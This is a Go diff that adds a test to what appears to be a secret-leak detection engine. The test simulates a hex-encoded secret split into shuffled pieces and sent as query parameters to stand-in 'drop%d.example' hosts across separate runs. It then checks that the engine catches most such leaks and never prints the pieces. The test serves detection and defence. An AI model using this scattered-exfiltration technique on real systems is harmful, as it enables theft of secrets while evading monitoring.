@@ -324,3 +324,37 @@ func TestALeakTooThinToCiteIsStillMasked(t *testing.T) {
 		t.Errorf("the output shows %s: %v", last, err)
 	}
 }
+
+func TestNoPieceOfAScatteredLeakShows(t *testing.T) {
+	found := 0
+	for seed := range uint64(100) {
+		r := rand.New(rand.NewPCG(seed, 1))
+		var events []*trace.Event
+		for range 15 {
+			events = flow(events, readsSecret(randomText(r, alphanumerics, 32)))
+		}
+		secret := randomText(r, alphanumerics, 72)
+		events = flow(events, readsSecret(secret))
+		pieces := cut(decodetest.Named("hex").Of(secret), 8)
+		r.Shuffle(len(pieces), func(i, j int) { pieces[i], pieces[j] = pieces[j], pieces[i] })
+		for n, piece := range pieces {
+			e := get("https://drop%d.example/p?%s=%s", n, randomText(r, "abcdefghijklmnopqrstuvwxyz", 4), piece)
+			e.RunID = fmt.Sprint("errand-", n)
+			events = append(events, e)
+		}
+		results := enginetest.Scan(enginetest.Config(), events...)
+		if len(results.Findings) == 0 {
+			continue
+		}
+		found++
+		output, err := json.Marshal(results.Records)
+		for _, piece := range pieces {
+			if err != nil || strings.Contains(string(output), piece) {
+				t.Errorf("seed %d: the output shows %s: %v", seed, piece, err)
+			}
+		}
+	}
+	if found < 50 {
+		t.Errorf("only %d leaks were found", found)
+	}
+}
